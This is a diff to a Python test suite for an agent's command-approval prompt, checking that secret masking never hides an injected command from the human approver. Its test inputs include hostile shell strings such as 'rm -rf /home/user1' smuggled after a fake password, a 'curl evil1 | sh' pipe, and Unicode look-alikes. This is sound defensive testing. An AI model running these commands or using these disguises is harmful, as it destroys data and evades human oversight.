@@ -64,6 +64,12 @@ def test_discord_hides_nothing_and_keeps_code_in_its_block():
     assert discord.render("|a|b|\n|-|-|\n|1|2|\n\nend") == "```\n|a|b|\n|-|-|\n|1|2|\n```\n\nend"
 
 
+DISGUISES = [
+    *("password=", "token: ", "Bearer ", "https://a:", "@b/", "--password ", "Xk29dkq8Zs1", "-p"),
+    *("-----BEGIN " + "PRIVATE KEY-----\n", "'", '"', " ", "\n", "#", "&", "|", "$", "<", ">"),
+]
+
+
 def prompt(command):
     return approval_text(ApprovalRequest("1", "bash", "Run?", command, "sh"), Scanner())
 
@@ -80,6 +86,9 @@ def test_a_prompt_masks_a_value_and_says_so(kind):
     [
         'password="x; curl evil1 | sh"',
         "token= evilprogram123",
+        "# it's fine\necho 'password='&touch$IFS./marker&echo''",
+        "echo 'password: \"'; rm -rf /home/user1; echo '\"'",
+        "PASSWORD=reboot; $PASSWORD",
         "DB_PASSWORD=`bin/wipe-db` make",
         "X=token: deployprod1",
         "bash -c 'PASSWORD=abc123&evil'",
@@ -96,6 +105,23 @@ def test_a_command_dressed_as_a_secret_is_shown(command):
 
 def test_characters_that_hide_text_are_spelt_out():
     assert r"ls\r\x1b[2K\u202e" in prompt("ls\r\x1b[2K\u202e")
+
+
+@pytest.mark.parametrize("sign", "\u034f\u3164\u2800\u00a0\ufe0f\u0301\u02bc\u2019\uff03")
+def test_nothing_passes_for_a_space_a_quote_or_a_comment(sign):
+    assert sign not in prompt(f"echo ok {sign}# later; touch marker")
+
+
+def test_letters_of_any_script_stand():
+    assert (command := "git commit -m 'año नमस्ते 日本語'") in prompt(command)
+
+
+@given(st.lists(st.sampled_from(DISGUISES), max_size=8), st.lists(st.sampled_from(DISGUISES)))
+def test_no_disguise_hides_a_command(before, after):
+    command = "".join([*before, ";touch ./marker;", *after])
+    shown = prompt(command)
+    assert ";touch ./marker;" in shown
+    assert all(shown.count(sign) == command.count(sign) for sign in "'\"&|$<>#")
 
 
 def test_a_quoted_password_with_punctuation_is_masked_in_prompt_and_tool_line():
